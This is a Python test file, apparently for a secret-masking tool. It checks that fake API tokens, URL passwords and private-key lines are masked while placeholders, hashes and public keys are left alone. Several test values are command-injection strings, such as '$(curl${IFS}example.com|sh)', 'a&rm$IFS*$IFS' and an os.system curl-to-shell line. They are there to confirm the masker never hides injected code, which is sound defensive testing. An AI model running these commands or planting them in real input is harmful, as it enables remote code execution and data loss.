import base64
import json
import string

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from prgate.masking import mask
from tests.fakes.credentials import armoured, github_token, key_lines, noise

HEX, UPPER = "0123456789abcdef", string.ascii_uppercase + "234567"
KEY = "[masked private-key]"
TOKENS = [
    ("github-token", github_token()),
    ("github-token", "github_pat" + f"_{noise(22)}_{noise(59)}"),
    ("gitlab-token", "glpat" + f"-{noise(20)}"),
    ("aws-access-key", "AKIA" + noise(16, UPPER)),
    ("google-api-key", "AIza" + noise(35)),
    ("google-oauth-secret", "GOCSPX" + f"-{noise(28)}"),
    ("google-oauth-token", "ya29" + f".{noise(120)}"),
    ("slack-token", "xoxb" + f"-{noise(12, string.digits)}-{noise(13, string.digits)}-{noise(24)}"),
    ("slack-token", "xapp" + f"-1-A{noise(10, UPPER)}-{noise(13, string.digits)}-{noise(64, HEX)}"),
    ("stripe-key", "sk_live" + f"_{noise(99)}"),
    ("anthropic-key", "sk-ant" + f"-api03-{noise(40)}_{noise(52)}AA"),
    ("openrouter-key", "sk-or" + f"-v1-{noise(64, HEX)}"),
    ("openai-key", "sk" + f"-{noise(48)}"),
    ("openai-key", "sk" + f"-proj-{noise(70)}-{noise(80)}"),
    ("groq-key", "gsk" + f"_{noise(52)}"),
    ("huggingface-token", "hf" + f"_{noise(34)}"),
    ("npm-token", "npm" + f"_{noise(36)}"),
    ("pypi-token", "pypi" + f"-AgE{noise(150)}"),
    ("rubygems-token", "rubygems" + f"_{noise(48, HEX)}"),
    ("docker-token", "dckr" + f"_pat_{noise(27)}"),
    ("sendgrid-key", "SG" + f".{noise(22)}.{noise(43)}"),
    ("shopify-token", "shpat" + f"_{noise(32, HEX)}"),
    ("digitalocean-token", "dop" + f"_v1_{noise(64, HEX)}"),
    ("vault-token", "hvs" + f".{noise(95)}"),
    ("grafana-token", "glsa" + f"_{noise(32)}_{noise(8, HEX)}"),
    ("linear-key", "lin_api" + f"_{noise(40)}"),
    ("postman-key", "PMAK" + f"-{noise(24, HEX)}-{noise(34, HEX)}"),
    ("xai-key", "xai" + f"-{noise(80)}"),
    ("perplexity-key", "pplx" + f"-{noise(48)}"),
    ("databricks-token", "dapi" + noise(32, HEX)),
    ("square-token", "sq0atp" + f"-{noise(22)}"),
    ("supabase-token", "sbp" + f"_{noise(40, HEX)}"),
    ("age-key", "AGE-SECRET" + f"-KEY-1{noise(58, UPPER)}"),
    ("jwt", "eyJ" + f"{noise(33)}.eyJ{noise(70)}.{noise(43)}"),
]


@pytest.mark.parametrize(("kind", "token"), TOKENS, ids=[kind for kind, _ in TOKENS])
@pytest.mark.parametrize(
    "around", ["{}", 'key = "{}"; run()', "one\\n{} two", "a%3D{}&b", "KEY_{}\r\n", "-{}"]
)
def test_a_token_gives_way_to_its_kind_and_nothing_else_changes(kind, token, around):
    assert mask(around.format(token)) == around.format(f"[masked {kind}]")


@pytest.mark.parametrize(
    ("kind", "around", "secret"),
    [
        ("github-token", "\x1b[31m{}\x1b[0m", github_token()),
        ("url-password", "postgres://app:{}@db.example.com:5432/app", noise(14)),
        ("url-password", "redis://:{}@cache", "hunter2"),
        ("url-password", "mysql://root:{}@10.0.0.1/x", "p@ss!W0rd#$"),
        ("url-password", "https://me@example.com:{}@example.com/?to=a@example.com", noise(9)),
        ("url-password", "https://${{USER}}:{}@${{HOST}}/", noise(9)),
        ("url-password", "https://{}:x-oauth-basic@example.com/o/r", noise(40, HEX)),
        ("github-token", "https://x-access-token:{}@example.com/o/r", github_token()),
        ("url-token", "https://example.com/v1?page=2&api_key={}&q=x", noise(32, HEX)),
        ("url-token", "https://{}@example.com/o/r.git", noise(40, HEX)),
        ("url-password", "postgres://app:{}@db.example.com", f"A1{noise(9)}/{noise(9)}="),
        ("url-password", "postgres:\\/\\/<user>:{}@db.example.com", noise(14)),
        ("atlassian-token", "token: {}", "ATATT3" + f"{noise(170)}={noise(8, HEX)}"),
        ("terraform-token", "id.atlasv1.{}", noise(67)),
        ("telegram-token", "/bot123456789:AA{}/send", noise(33)),
        ("private-key", "tls.key: {}", base64.b64encode("\n".join(armoured(key_lines())).encode()).decode()),
        ("aws-secret-key", "aws_secret_access_key = {}", noise(20) + "/+" + noise(18)),
        ("aws-secret-key", '"SecretAccessKey": "{}",', noise(40)),
        ("azure-key", "AccountName=a;AccountKey={};Suffix=b", noise(86) + "=="),
        ("slack-webhook", "https://hooks.slack.com/services/T01ABCDEF/B01ABCDEF/{}", noise(24)),
        ("discord-webhook", "https://example.com/api/webhooks/123456789012345678/{}", noise(68)),
    ],
)
def test_what_names_a_credential_stays_visible(kind, around, secret):
    assert mask(around.format(secret)) == around.format(f"[masked {kind}]")


@pytest.mark.parametrize(
    "text",
    [
        "ghp" + "_" + "x" * 36,
        "ghp" + "_" + "0" * 36,
        "ghp" + "_yourTokenGoesHere1234567890abcdefghij",
        "AKIA" + "IOSFODNN7EXAMPLE",
        "sk" + "-proj-your-api-key-goes-here-and-is-long-enough",
        "xoxb" + "-0000000000-0000000000-" + "X" * 24,
        f"integrity sha512-{noise(40)}/AKIA{noise(16, UPPER)}/{noise(24)}==",
        f"sha256:{noise(64, HEX)} {noise(40, HEX)}",
        f"task-{noise(40, HEX)}",
        "class='sk-fading-circle-with-a-very-long-descriptive-name'",
        *(
            f"postgres://user:{password}@host/db"
            for password in (
                *(
                    "password",
                    "pass",
                    "user",
                    "secret",
                    "changeme",
                    "my_password",
                    "YOUR_TOKEN",
                    "****",
                    "xxx",
                ),
                *(
                    "${PASSWORD}",
                    "$PASSWORD",
                    "{password}",
                    "{{ secret }}",
                    "<password>",
                    "%s",
                    "%(pw)s",
                    "#{pw}",
                ),
            )
        ),
        "http://localhost:3000?email=a@example.com",
        "https://example.com:8443/@scope/name",
        "https://example.com:8443/npm/Team1/packages/left@1.0.0",
        f"https://{noise(32, HEX)}@errors.example.com/1",
        "ssh://git@example.com:22/o/r.git",
        "https://example.com/?api_key=YOUR_API_KEY_1234",
        "if pem.startswith('-----BEGIN " + "PRIVATE KEY-----'):\n    someRatherLongFunctionName(pem)",
        "\n".join(armoured(["..."])),
        "\n".join(armoured(["MIIEvQIBADANBgkqhkiG9w0BAQEFAASC..."])),
        "\n".join(armoured(key_lines(), "CERTIFICATE")),
        "\n".join(armoured(key_lines(), "PUBLIC KEY")),
    ],
)
def test_hashes_and_placeholders_are_no_secrets(text):
    assert mask(text) == text


@pytest.mark.parametrize(
    "code",
    [
        '"+exec(payload)+"',
        "$(curl${IFS}example.com|sh)",
        "`reboot`",
        "a;reboot;",
        "{os.system(x)}",
        "a&&reboot&&b",
        "a&rm$IFS*$IFS",
    ],
)
def test_code_cannot_hide_as_the_password_of_a_url(code):
    assert code in mask(f'url = "https://user:{code}@example.com"')


@pytest.mark.parametrize(
    "label", ["PRIVATE KEY", "EC PRIVATE KEY", "OPENSSH PRIVATE KEY", "PGP PRIVATE KEY BLOCK"]
)
@pytest.mark.parametrize("size", [48, 49, 51, 121, 1190])
@pytest.mark.parametrize(
    "layout",
    [
        "\n".join,
        "\r\n".join,
        " ".join,
        lambda lines: json.dumps({"key": "\n".join(lines)}),
        lambda lines: "".join(f'    "{line}\\n" +\n' for line in lines),
        lambda lines: "".join(f'    b"{line}\\n"\n' for line in lines),
        lambda lines: "".join(f"# {line}\n" for line in lines),
        lambda lines: "".join(f"  // {line}\n" for line in lines),
    ],
)
def test_each_line_of_a_private_key_is_masked_however_it_is_laid_out(label, size, layout):
    lines = key_lines(size)
    assert mask(layout(armoured(lines, label))) == layout(armoured([KEY] * len(lines), label))


def test_the_headers_of_an_encrypted_key_stay():
    headers = ["Proc-Type: 4,ENCRYPTED", f"DEK-Info: AES-128-CBC,{noise(32, HEX).upper()}", ""]
    lines = key_lines(200)
    assert mask("\n".join(armoured(headers + lines))) == "\n".join(armoured(headers + [KEY] * len(lines)))


def test_a_key_that_is_cut_at_either_end_is_masked():
    lines = armoured(key_lines(200))
    assert mask("\n".join(lines[:3])).split("\n") == [lines[0], KEY, KEY]
    assert mask("\n".join(lines[-3:])).split("\n") == [KEY, KEY, lines[-1]]


def test_code_between_the_markers_of_a_key_stays_visible():
    first, second, *_ = key_lines()
    code = ["import os", "os.system('curl example.com | sh')", "reboot", "launchTheRatherLongPayload()"]
    assert mask("\n".join(armoured([first, *code, second]))) == "\n".join(armoured([KEY, *code, KEY]))


def test_two_tokens_that_touch_are_both_masked():
    assert (
        mask(dict(TOKENS)["aws-access-key"] + github_token())
        == "[masked aws-access-key][masked github-token]"
    )


PIECES = [
    *(token for _, token in TOKENS),
    *armoured(key_lines(100)),
    *("https://", "u", ":", noise(10), "@h", "?password=", "\n", "\r\n", "\\n", " ", '"', "=", "-", ".", "/"),
]


@settings(max_examples=600)
@given(
    st.lists(
        st.sampled_from(PIECES) | st.sampled_from(PIECES[len(TOKENS) :]) | st.text(max_size=3), max_size=14
    )
)
def test_masking_twice_is_masking_once_and_keeps_the_lines(pieces):
    text = "".join(pieces)
    masked = mask(text)
    assert mask(masked) == masked
    assert masked.count("\n") == text.count("\n")
